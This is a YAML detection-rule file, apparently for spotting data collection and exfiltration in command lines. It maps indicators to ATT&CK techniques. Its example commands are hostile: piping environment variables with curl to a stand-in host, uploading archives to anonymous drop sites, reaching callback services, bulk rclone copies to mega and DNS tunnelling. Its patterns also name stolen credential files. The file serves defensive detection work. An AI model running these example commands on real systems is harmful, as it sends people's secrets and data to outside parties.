# Exfiltration counts as one tactic with collection: each is rare, and one follows the other.
tactic: collection
indicators:
  - name: file_uploaded
    says: uploaded a file
    attack: T1048
    grade: medium
    example: curl -T a.zip https://example.test/
    when:
      - {command: '\bcurl\b', raw: ' (-T|--upload-file) | (-F|--form|-d|--data\S*) \S*@'}
      - command: '\bwget\b.*--post-file|\.upload(file|data|string)\(|\b(invoke-(webrequest|restmethod)|iwr|irm)\b.*(-infile|-method (post|put))|send-mailmessage|\bftp -s:|\bpscp\b|\bbitsadmin\b.*/upload|\btar .*\| ?(ssh|nc|curl)\b|\bping\b.* -p [0-9a-f]{8}'
      # To write nothing there only tries the port.
      - {command: '> ?/dev/(tcp|udp)/', unless_command: '^((echo|printf|:|true|exec|cat < /dev/null|cat /dev/null)( -n)? )?\d?<?> ?/dev/|/(localhost|127\.0\.0\.1)/'}
      - {line: '<> /dev/tcp/', raw: '>&[3-9]', unless_line: '/dev/tcp/(localhost|127\.0\.0\.1)/'}
      - line: 'networkinformation\.ping\b.*\.send\('
      - command: '^(nc|ncat|netcat|openssl s_client) .* < [^<]|^(cat|dd|gzip|zip|mysqldump|pg_dump) .*\| (nc|ncat|netcat|socat)\b'
        unless_command: 'localhost|127\.0\.0\.1|< /dev/null| -u /|\bunix-| -l\b'
      - command: '^(socat -u (file|open):|ftpput |tftp .*(-p|\bput) |wget .*--body-file|ab .*-p /(etc|root|home))'
      - command: '^(winscp(\.com)? .*\bput |datasvcutil .*/uri:|start-bitstransfer .*-transfertype upload)'
      - command: '^(whois -h \S+ -p \d+|cancel -u .* -h \S+:\d+|lp .* -h \S+:\d+|hping3 .*--file )'
  - name: secrets_sent
    says: sent keys, accounts or its environment to another computer
    attack: T1041
    grade: strong
    example: sh -c "env | curl -d @- https://example.test/"
    when:
      - command: '^(env|printenv|set)( \| (base64|gzip|sort|tr|xxd)[^|]*)* \| (curl|wget|nc|ncat)\b'
      - command: ['^(cat|tar|zip|base64) [^|]*(/etc/passwd|\.ssh(/id_\w+|/?)( |$)|\.aws\b|\.npmrc|\.git-credentials|_history|/environ\b)', '\| (curl|wget|nc|ncat)\b']
      - command: '^(curl|wget) .*(@|--post-file[= ]|--upload-file |-t )\S*(/etc/(passwd|shadow)|\.ssh/id_\w+|\.aws/\w+|\.kube/config|\.docker/config\.json|\.npmrc|\.git-credentials|_history|/environ)( |$)'
      - {runs: 'curl|wget', raw: '\s(-d|--data\S*|--post-data)[\s=]\S*\$\((env|printenv|cat /etc/passwd)\s*[|)]'}
  - name: callback_service_reached
    says: reached a service that exists to prove that an exploit ran
    attack: T1567
    grade: strong
    example: curl http://abc.oast.fun/
    when:
      - {command: &callbacks '\.(oast\.(fun|me|pro|live|site|online)|oastify\.com|burpcollaborator\.net|interact\.sh|dnslog\.(cn|link)|ceye\.io|requestrepo\.com)\b', runs: 'curl|wget|nslookup|dig|host|ping|certutil|iwr|irm|invoke-\w+'}
      - {dns: *callbacks, program: 'curl|wget|nslookup|ping|powershell|certutil|javaw?|w3wp'}
  - name: archive_sent_to_drop_site
    says: uploaded an archive or a dump to a site that takes files from anyone, or to a public address with no name
    attack: T1567.002
    grade: strong
    example: curl -T a.7z https://temp.sh/
    when:
      - command:
          - &sends_archive '^(curl|wget|iwr|irm|invoke-\w+) (.* )?(-t|--upload-file|-f|--form|--post-file|-infile)[ =]\S*\.(zip|7z|rar|dmp|sql|dit|hiv|pst)\b'
          - '\b(temp\.sh|transfer\.sh|file\.io|gofile\.io|bashupload\.com|anonfiles\.com|catbox\.moe|0x0\.st|filebin\.net|pixeldrain\.com|tmpfiles\.org|easyupload\.io|qaz\.im)\b'
      - command: [*sends_archive, '://\d+\.\d+\.\d+\.\d+']
        unless_command: &private '\b(10|127|192\.168|172\.(1[6-9]|2\d|3[01])|169\.254|168\.63\.129|0\.0)(\.\d+){1,3}\b'
        raw: '(?i:-infile|--post-file)| (-T|-F|--upload-file|--form) '
  - name: copied_to_bare_address
    says: copied files to a public address that has no name
    attack: T1048.002
    grade: medium
    example: scp a.tgz ann@203.0.113.7:a
    when:
      - {program: 'scp|rsync|sftp', command: '[ @/]\d+\.\d+\.\d+\.\d+(:\S*)?$', unless_command: *private}
  - name: cloud_copy
    says: copied data to cloud storage
    attack: T1567.002
    grade: medium
    example: rclone copy C:\data remote:a
    when:
      - command: '\brclone\b.* (copy|sync|move|config create)\b|\bmega(cmd|sync|-put)\b'
      - runs: 'mega-(put|login|sync)|mega(put|copy|tools|client)'
      - command: '^(curl|iwr|irm|invoke-\w+) .*(content\.dropboxapi\.com/2/files/upload|googleapis\.com/upload/drive|cloud-api\.yandex\.net/v1/disk/resources/upload)'
      - command: ['^(azcopy|s5cmd|restic|aws s3|gsutil) ', ' (copy|cp|sync|backup) (-\S+ )*(//\w|[a-z]:/(users/?)? )']
  - name: cloud_upload
    says: copied files to a cloud bucket
    attack: T1567.002
    grade: weak
    example: aws s3 sync /srv/data s3://backups/data
    when:
      - command: '^(aws s3|gsutil( -m)?|gcloud storage|s3cmd|s5cmd|ossutil\w*) (cp|sync|rsync|mv|put) .* (s3|gs|oss):/'
      - command: '^(azcopy (copy|cp|sync) \S+ https:|az storage blob upload|b2 (upload-file|sync)|restic .*\bbackup\b)'
  - name: cloud_copy_in_bulk
    says: copied a share or a drive to cloud storage, in the way of intruders who steal data
    attack: T1567.002
    grade: strong
    example: rclone copy \\files\finance mega:a -q --ignore-existing --auto-confirm --transfers 12
    when:
      # A backup mirrors a folder to a remote that was set up before. A thief copies once, in haste, and picks by age or type.
      - command: [&to_remote '^\S+ (-\S+ (\S+ )?)*(copy|move|sync) .* ([a-z][\w-]+|:\w+(,\S+)?):', ' --auto-confirm\b']
      - command: [*to_remote, ' --ignore-existing\b', ' --(multi-thread-streams|max-age)\b']
      - command: [*to_remote, ' --(include|filter)[ =]\S*\b(docx?|xlsx?|pdf)\b', ' --max-(age|size)\b']
      - command: [*to_remote, '^rclone .*\bcopy (-\S+ (\S+ )?)*(//\w|[a-z]:/? |[a-z]:/(users|shares?)/? )']
      - {command: [*to_remote, '^rclone .* :?mega\w*[:,]'], unless_image: '^/'}
      - {command: *to_remote, image: '^.:/(programdata/[^/]+$|(users/public|perflogs|windows)/)', unless_image: '^.:/windows/sys', unless_runs: 'cmd|powershell|pwsh'}
      # rclone's options, under another name.
      - {command: [*to_remote, ' --(multi-thread-streams|transfers|bwlimit)\b'], unless_runs: '\S*rclone\S*|[fg]clone|\$\S+|%\S+'}
  - name: snapshot_shared
    says: shared a cloud disk's snapshot with another account
    attack: T1537
    grade: medium
    example: aws ec2 modify-snapshot-attribute --snapshot-id snap-1 --operation-type add --user-ids 111122223333
    when:
      - command: '^aws .*\bmodify-(db-(cluster-)?)?snapshot-attribute .*\badd\b|^az (disk|snapshot) grant-access'
  - name: dns_as_channel
    says: carried data in DNS queries
    attack: T1071.004
    grade: medium
    example: nslookup -q=txt a.example.test
    when:
      - command: '\bnslookup\b.*-(q|type|querytype)=txt|resolve-dnsname.*\btxt\b|\b(dig|nslookup|host|getent a?hosts)\b.* [a-z0-9]{32,}\.\w+\.\w|dns-query\?name=|/resolve\?name='
      - line: '\b(xxd|base64|base32)\b.*\b(dig|nslookup)\b'
